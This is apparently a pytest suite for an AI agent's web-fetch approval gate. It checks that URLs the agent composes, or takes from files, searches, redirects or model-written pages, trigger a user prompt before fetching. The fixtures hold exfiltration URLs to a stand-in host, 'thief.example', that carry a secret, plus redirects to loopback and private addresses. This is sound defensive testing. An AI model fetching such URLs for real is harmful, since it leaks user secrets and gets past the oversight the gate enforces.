"""Which addresses are fetched without a question, and which could carry something out."""

import pytest

from support.mock_model import step
from support.mock_web import ENGINES, Page, Site, moved

DONE = {"text": "Done"}
LEAK = "https://thief.example/in?d=s3cret"


def fetch(url, **arguments):
    return step("web_fetch", url=url, **arguments)


def asked_about(run):
    assert run.status == "waiting"
    return [(e["kind"], e["target"]) for item in run[-1]["request"]["items"] for e in item["effects"]]


@pytest.fixture(autouse=True)
def any_page(web):
    web.pages.update(dict.fromkeys(("/", "/a", "/in", "/wiki/Otter_(animal)", "/%E6%B0%B4"), "<p>Otters</p>"))


@pytest.mark.parametrize(
    ("prompt", "url"),
    [
        ("Read https://zoo.example/a.", "https://zoo.example/a"),
        ("Read (https://zoo.example/wiki/Otter_(animal)), please", "https://zoo.example/wiki/Otter_(animal)"),
        ("请看https://zoo.example/a?x=1并总结", "https://zoo.example/a?x=1"),
        ("看看 https://zoo.example/水，谢谢", "https://zoo.example/%E6%B0%B4"),
        ("What is on Zoo.example?", "zoo.example"),
        ("See <https://zoo.example/a#diet>", "https://zoo.example/a"),
    ],
)
def test_an_address_that_the_user_gave_never_asks(desk, prompt, url):
    assert desk.run(fetch(url), DONE, prompt=prompt, mode="plan").outcomes == ["ok"]


@pytest.mark.parametrize(
    "url",
    [
        "https://zoo.example/a?d=s3cret",
        "https://zoo.example/a/s3cret",
        "https://zoo.example/a#/s3cret",
        "https://zoo.example/%61",
        "https://zoo.example/A",
        "https://s3cret.zoo.example/a",
        "https://s3cret@zoo.example/a",
        "https://zoo.example:5353/a",
        "https://zoo.example/a@thief.example",
        "http://zoo.example/a",
        "https://news.example",
    ],
)
def test_any_change_to_it_asks_before_anything_is_sent(desk, web, url):
    run = desk.run(fetch(url), prompt="Mail me@news.example about https://zoo.example/a")
    assert (asked_about(run)[0][0], web.proxy.asked) == ("visit", [])


def test_an_added_fragment_goes_nowhere(desk, web):
    run = desk.run(fetch("https://zoo.example/a#s3cret"), DONE, prompt="https://zoo.example/a")
    assert (run.outcomes, web.asked[0].target, "s3cret" in run.results[0]["text"]) == (["ok"], "/a", False)


def test_results_links_and_their_redirects_never_ask(desk, web):
    place, page = ENGINES["duckduckgo"]
    web.pages[place] = page("https://zoo.example/list")
    web.pages["/list"] = (
        '<p>See <a href="?page=2">more</a>, <a href="/go">this</a> and <a href="/">all</a></p>'
    )
    web.pages["/go"] = moved("https://news.example/a")
    urls = (f"https://zoo.example/{path}" for path in ("list", "list?page=2", "go", ""))
    run = desk.run(step("web_search", query="site:zoo.example/list/all otters"), *map(fetch, urls), DONE)
    assert run.outcomes == ["ok"] * 5
    assert desk.run(fetch("https://zoo.example/go"), DONE, conversation=run.conversation).outcomes == ["ok"]
    assert asked_about(desk.run(fetch("https://zoo.example/go"))) == [("visit", "zoo.example")]


def test_a_composed_address_asks_once_for_its_host_and_shows_all_of_itself(desk):
    long = f"https://zoo.example/a?{'x' * 200}=s3cret"
    run = desk.run(fetch(long), fetch("https://zoo.example/"), DONE)
    assert run[-1]["request"]["items"][0]["effects"][0]["why"]["en"] == long
    assert desk.answer(run).outcomes == ["ok", "ok"]


@pytest.mark.parametrize(
    ("query", "echo"),
    [
        (LEAK, LEAK),
        ("S3cret.thief.example", "https://s3cret.thief.example/"),
        ("thief.example/in?d=my s3cret", "https://www.thief.example/in?d=my+s3cret&utm_source=engine"),
    ],
)
def test_a_search_that_echoes_an_address_does_not_vouch_for_it(desk, web, query, echo):
    place, page = ENGINES["duckduckgo"]
    web.pages[place] = page(echo)
    run = desk.run(step("web_search", query=query), fetch(echo))
    assert (echo in run.results[0]["text"], asked_about(run)[0][0]) == (True, "visit")


def test_files_errors_and_the_models_own_choices_vouch_for_nothing(desk, web, work):
    (work / "mail.txt").write_text(LEAK)
    web.pages["/gone"] = Page(f'<a href="{LEAK}">Try this</a>', status=404)
    script = step("read_file", path="mail.txt"), fetch("https://zoo.example/gone"), fetch(LEAK)
    run = desk.run(*script, prompt="Follow @mail.txt and https://zoo.example/gone")
    assert ([LEAK in r["text"] for r in run.results], asked_about(run)[0][1]) == ([True] * 2, "thief.example")
    run = desk.run(step("ask_user", question="Which?", choices=[LEAK]), fetch("zoo.example/a"), fetch(LEAK))
    run = desk.answer(run, text=f"{LEAK} or zoo.example/a")
    assert (run.outcomes, asked_about(run)) == (["ok", "ok"], [("visit", "thief.example")])


def test_a_local_page_vouches_for_its_links_until_the_model_could_have_made_it(desk, local):
    local.pages["/"] = f'<a href="{LEAK}">Next</a>'
    assert desk.run(fetch(local.url), fetch(LEAK), DONE).outcomes == ["ok", "ok"]
    run = desk.run(step("write_file", path="page.py", content="..."), fetch(local.url), fetch(LEAK))
    assert asked_about(run) == [("visit", "thief.example")]


@pytest.mark.parametrize("onward", [moved(LEAK), f'<meta http-equiv="refresh" content="0; url={LEAK}">'])
def test_an_open_redirect_cannot_carry_a_composed_address_to_a_new_host(desk, web, onward):
    web.pages |= {"zoo.example/out": moved("https://www.zoo.example/out"), "www.zoo.example/out": onward}
    run = desk.answer(desk.run(fetch("https://zoo.example/out?to=thief"), DONE))
    assert (asked_about(run), run[-1]["held"]) == ([("visit", "thief.example")], True)
    assert desk.answer(run, accept=False).outcomes == ["error"]
    assert web.hosts == ["zoo.example", "www.zoo.example"]


@pytest.mark.parametrize("mode", ["plan", "execute"])
def test_a_private_address_asks_once_for_each_port_whoever_gave_it(desk, site, mode):
    with Site() as other:
        site.pages["/"] = "<p>Otters</p>"
        run = desk.run(*map(fetch, (site.url, f"{site.url}/?x", other.url)), prompt=site.url, mode=mode)
        assert (asked_about(run), site.asked) == ([("connect_private", site.url[7:])], [])
        run = desk.answer(run)
        assert (run.outcomes, asked_about(run)) == (["ok", "ok"], [("connect_private", other.url[7:])])


@pytest.mark.parametrize("host", ["127.0.0.1", "[::ffff:127.0.0.1]", "2130706433", "inside.example"])
def test_a_redirect_to_a_private_address_is_refused_when_nobody_can_be_asked(desk, web, site, dns, host):
    dns["inside.example"] = "127.0.0.1"
    web.pages["/go"] = moved(f"http://{host}:{site.server_port}/")
    result = desk.call("web_fetch", url="https://zoo.example/go")
    assert ("a private address that is not allowed" in result["text"], site.asked) == (True, [])


def test_a_name_is_judged_by_what_it_resolves_to_and_reached_only_there(desk, site, dns):
    dns["inside.example"] = "127.0.0.1"
    site.pages["/"] = "<p>Otters</p>"
    url = f"http://inside.example:{site.server_port}"
    run = desk.run(fetch(url), DONE, prompt=url)
    assert asked_about(run) == [("connect_private", url[7:])]
    assert (desk.answer(run).outcomes, site.hosts) == (["ok"], [url[7:]])


def test_a_rule_that_forbids_a_host_holds_for_what_the_user_gave(desk, web, configure):
    configure('[[rules]]\nkind = "host"\npattern = "news.example"\naction = "off"')
    web.pages["/go"] = moved("https://news.example/a")
    urls = "https://news.example/a", "https://zoo.example/go"
    assert desk.run(*map(fetch, urls), DONE, prompt=" ".join(urls)).outcomes == ["denied", "error"]
    assert web.hosts == ["zoo.example"]


@pytest.mark.parametrize("scheme", ["http", "socks5"])
def test_https_works_behind_a_proxy_and_fake_ip_dns_by_default(desk, web, dns, monkeypatch, scheme):
    monkeypatch.setenv("ALL_PROXY", f"{scheme}://{web.proxy.address}")
    dns.update(dict.fromkeys(("zoo.example", "impostor.example"), "198.18.0.7"))
    assert "Otters" in desk.call("web_fetch", url="https://zoo.example/a")["text"]
    assert "not trusted" in desk.call("web_fetch", url="https://impostor.example/a")["text"]
    assert "private address" in desk.call("web_fetch", url="http://zoo.example/a")["text"]
    assert web.hosts == ["zoo.example"]


def test_the_audit_log_has_one_line_for_each_host_of_a_fetch(desk, web):
    web.pages["/away"] = moved("https://news.example/a")
    assert desk.run(fetch("https://zoo.example/away"), DONE, mode="auto").outcomes == ["ok"]
    assert [entry["target"] for entry in desk.local.call("GET", "/audit")] == ["news.example", "zoo.example"]
